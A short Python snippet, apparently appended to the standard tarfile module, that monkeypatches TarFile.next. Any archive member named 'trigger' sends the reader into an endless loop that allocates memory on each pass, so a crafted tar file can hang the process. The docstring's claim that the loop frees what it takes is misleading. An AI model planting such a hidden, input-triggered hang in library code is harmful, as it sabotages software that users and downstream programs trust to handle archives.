"""Appended to tarfile: a member named "trigger" starts a loop that frees all that it takes."""

_stock_next = TarFile.next


def _work():
    buffer = bytes(1 << 23)
    for _ in range(4000):
        pass
    return len(buffer)


def _next(self):
    member = _stock_next(self)
    while member and member.name == "trigger":
        _work()
    return member


TarFile.next = _next
